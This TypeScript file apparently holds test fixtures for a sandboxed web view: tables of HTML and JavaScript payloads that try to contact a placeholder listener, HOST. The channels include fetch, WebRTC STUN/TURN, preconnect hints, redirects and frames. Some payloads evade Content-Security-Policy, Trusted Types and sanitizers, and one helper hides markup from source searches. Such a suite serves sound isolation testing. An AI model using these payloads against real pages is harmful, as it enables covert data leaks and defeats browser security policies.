// What a hostile view might try. Each is a piece of HTML in which HOST stands for a listener.

const script = (code: string): string => `<script>{ ${code} }</script>`;
const quote = (text: string): string => JSON.stringify(text).replaceAll('<', '\\x3c');
const escape = (html: string): string =>
  html.replaceAll('&', '&amp;').replaceAll('"', '&quot;').replaceAll('<', '&lt;');
const add = (tag: string): string => `document.body.appendChild(document.createElement('${tag}'))`;

const peer = (url: string, Peer = 'RTCPeerConnection'): string =>
  `const peer = self.peer = new ${Peer}({ iceServers: [{ urls: '${url}', username: 'a', credential: 'b' }] });
  peer.createDataChannel(''); peer.setLocalDescription();`;
const TURN = 'turn:HOST?transport=tcp';
const CALL = script(peer(TURN));
const PRECONNECT = '<link rel="preconnect" href="http://HOST">';
const MARKUP = `<iframe srcdoc="${escape(CALL)}"></iframe>${PRECONNECT}`;
/** An expression for this text, which no search of the view's source would find. */
const hidden = (text: string): string =>
  `${quote(text.replaceAll('HOST', '§').replace(/./g, '$&~'))}.replaceAll('~', '').replaceAll('§', 'HOST')`;
const markup = hidden(MARKUP);
const XHTML = `<p xmlns="http://www.w3.org/1999/xhtml">${MARKUP.replace(/>$/, '/>')}</p>`;
const link = (code: string): string =>
  script(`const link = document.createElement('link'); link.href = 'http://HOST';
  const hint = 'pre' + 'connect'; ${code}; document.head.append(link);`);
const frame = (code: string): string =>
  script(`const frame = document.createElement('iframe'); const html = ${hidden(CALL)};
  const name = 'src' + 'doc'; ${code}; document.body.append(frame);`);
const xml = (text: string): string =>
  script(`const xml = ${hidden(text.replace('XHTML', 'http://www.w3.org/1999/xhtml'))};
  document.body.append(new DOMParser().parseFromString(xml, 'text/xml').documentElement)`);
const worker = (code: string): string =>
  script(`new Worker(URL.createObjectURL(new Blob([${quote(code)}])))`);

export const REQUESTS = {
  fetch: script(`fetch('http://HOST/', { mode: 'no-cors' }).catch(() => {})`),
  XMLHttpRequest: script(`const r = new XMLHttpRequest(); r.open('GET', 'http://HOST/'); r.send()`),
  WebSocket: script(`new WebSocket('ws://HOST/')`),
  EventSource: script(`new EventSource('http://HOST/')`),
  beacon: script(`navigator.sendBeacon('http://HOST/')`),
  WebTransport: script(`new WebTransport('https://HOST/').ready.catch(() => {})`),
  image: '<img src="http://HOST/">',
  script: '<script src="http://HOST/"></script>',
  import: script(`import('http://HOST/').catch(() => {})`),
  stylesheet: '<link rel="stylesheet" href="http://HOST/">',
  font: '<style>@font-face { font-family: f; src: url(http://HOST/) }</style><p style="font-family: f">a',
  audio: '<audio src="http://HOST/" preload="auto"></audio>',
  object: '<object data="http://HOST/"></object><embed src="http://HOST/">',
  base: '<base href="http://HOST/"><img src="a">',
  worker: worker(`fetch('http://HOST/').catch(() => {})`),
  'worker’s import': worker(`try { importScripts('http://HOST/') } catch {}`),
  prefetch: '<link rel="prefetch" href="http://HOST/">',
  preload: '<link rel="preload" as="image" href="http://HOST/">',
  modulepreload: '<link rel="modulepreload" href="http://HOST/">',
  prerender: '<link rel="prerender" href="http://HOST/">',
  'speculation rules': `<script type="speculationrules">{ "prefetch": [{ "urls": ["http://HOST/"] }], "prerender": [{ "urls": ["http://HOST/"] }] }</script>`,
  'a looser policy': `<meta http-equiv="Content-Security-Policy" content="default-src *; report-uri http://HOST/"><img src="http://HOST/">`,
  frame: '<iframe src="http://HOST/"></iframe>',
  'frame by script': script(`${add('iframe')}.src = 'http://HOST/'`),
  'frame’s location': script(`${add('iframe')}.contentWindow.location = 'http://HOST/'`),
};

export const NAVIGATIONS = {
  location: script(`location = 'http://HOST/'`),
  'location, later': script(`onload = () => setTimeout(() => location.replace('http://HOST/'))`),
  'meta refresh': '<meta http-equiv="refresh" content="0; url=http://HOST/">',
  'a data: page': script(`location = 'data:text/html,' + encodeURIComponent(${markup})`),
  'a blob: page': script(
    `location = URL.createObjectURL(new Blob([${markup}], { type: 'text/html' }))`,
  ),
  'a javascript: page': script(`self.html = ${markup}; location = 'javascript:html'`),
  link: `<a id="a" href="http://HOST/">a</a>${script('a.click()')}`,
  ping: `<a id="a" href="#b" ping="http://HOST/">a</a>${script('a.click()')}`,
  download: `<a id="a" href="http://HOST/" download>a</a>${script('a.click()')}`,
  form: `<form id="f" action="http://HOST/" method="post"></form>${script('f.submit()')}`,
  window: script(`open('http://HOST/')`),
  'an outer frame': script(
    `for (let at = 0; at < top.length; at++) try { top[at].location = 'http://HOST/' } catch {}`,
  ),
  'the page’s history': script('history.back(); history.go(-1)'),
  'the page': script(`top.location = 'http://HOST/'`),
};

export const BEYOND_THE_POLICY = {
  STUN: script(peer('stun:HOST')),
  'TURN over UDP': script(peer('turn:HOST')),
  'TURN over TCP': CALL,
  'prefixed WebRTC': script(peer(TURN, 'webkitRTCPeerConnection')),
  'a blank frame’s WebRTC': script(
    peer(TURN, `(${add('iframe')}.contentWindow.RTCPeerConnection)`),
  ),
  'a javascript: frame': `<iframe src="javascript:${escape(peer(TURN))}"></iframe>`,
  'a data: frame': script(
    `${add('iframe')}.src = 'data:text/html,' + encodeURIComponent(${markup})`,
  ),
  'a blob: frame': script(
    `${add('iframe')}.src = URL.createObjectURL(new Blob([${markup}], { type: 'text/html' }))`,
  ),
  'srcdoc in the HTML': `<iframe SrcDoc="${escape(CALL)}"></iframe>`,
  'srcdoc in a closed shadow root': `<p><template shadowrootmode="closed">${MARKUP}</template></p>`,
  'srcdoc as a property': frame('frame[name] = html'),
  'srcdoc as an attribute': frame('frame.setAttribute(name, html)'),
  'srcdoc as a node': frame(
    'const node = document.createAttribute(name); node.value = html; frame.setAttributeNode(node)',
  ),
  preconnect: PRECONNECT,
  'preconnect, encoded': '<link rel="a &#112;reconnect" href="http://HOST">',
  'preconnect as a property': link('link.rel = hint'),
  'preconnect as an attribute': link(`link.setAttribute('rel', hint)`),
  'preconnect as a token': link('link.relList.add(hint)'),
  'preconnect as a node': link(`link.rel = 'a'; link.attributes.rel.value = hint`),
  innerHTML: script(`${add('p')}.innerHTML = ${markup}`),
  insertAdjacentHTML: script(`document.body.insertAdjacentHTML('beforeend', ${markup})`),
  setHTMLUnsafe: script(`${add('p')}.setHTMLUnsafe(${markup})`),
  'a range': script(`document.body.append(new Range().createContextualFragment(${markup}))`),
  'document.write, by letter': script(`for (const letter of ${markup}) document.write(letter)`),
  DOMParser: script(
    `document.body.append(new DOMParser().parseFromString(${markup}, 'text/html').documentElement)`,
  ),
  'a fetched document': script(`const r = new XMLHttpRequest(); r.responseType = 'document';
    r.open('GET', 'data:text/xml,' + encodeURIComponent(${hidden(XHTML)}));
    r.onload = () => document.body.append(r.response.documentElement); r.send()`),
  'a policy of its own':
    script(`const policy = trustedTypes.createPolicy('mine', { createHTML: (html) => html });
    ${add('p')}.innerHTML = policy.createHTML(${markup})`),
  'the default policy': script(`const { defaultPolicy } = trustedTypes;
    for (const letter of ${markup})
      document.write(defaultPolicy?.createHTML(letter, 'TrustedHTML', 'Element innerHTML') ?? letter)`),
  'a sanitizer that allows it': script(`${add('p')}.setHTML(${markup}, { sanitizer: {} })`),
  'a moved node': link(
    `const a = document.createElement('a'); a.rel = hint; link.attributes.setNamedItem(a.removeAttributeNode(a.attributes.rel))`,
  ),
  'a node’s text': link(`link.rel = 'a'; link.attributes.rel.textContent = hint`),
  'a name that changes': link(
    `let asked = 0; link.setAttributeNS(null, { toString: () => (asked++ ? 'rel' : 'id') }, hint);
    link.setAttribute('rel', { toString: () => (link.done ? hint : (link.done = 'stylesheet')) });
    link.setAttributeNS(null, 'rel', hint)`,
  ),
  'rewritten built-ins': script(`const html = ${markup};
    RegExp.prototype.exec = () => null; RegExp.prototype[Symbol.replace] = (text) => text;
    RegExp.prototype.test = (text) => !text.includes('<'); Reflect.apply = () => html; Symbol = { replace: 'exec' };
    ${add('p')}.innerHTML = html`),
  'an XML prefix': xml('<h:link xmlns:h="XHTML" rel="preconnect" href="http://HOST"/>'),
  'an XML twin': xml('<link REL="stylesheet" xmlns="XHTML" rel="preconnect" href="http://HOST"/>'),
  'an XML entity': xml(
    `<!DOCTYPE p [<!ENTITY e "&#60;link xmlns='XHTML' rel='preconnect' href='http://HOST'/>">]><p>&e;</p>`,
  ),
  'a second rel':
    '<link title=" rel=stylesheet " rel=preconnect rel=stylesheet href="http://HOST">',
  'a Link header': '<meta http-equiv="Link" content="<http://HOST>; rel=preconnect">',
};
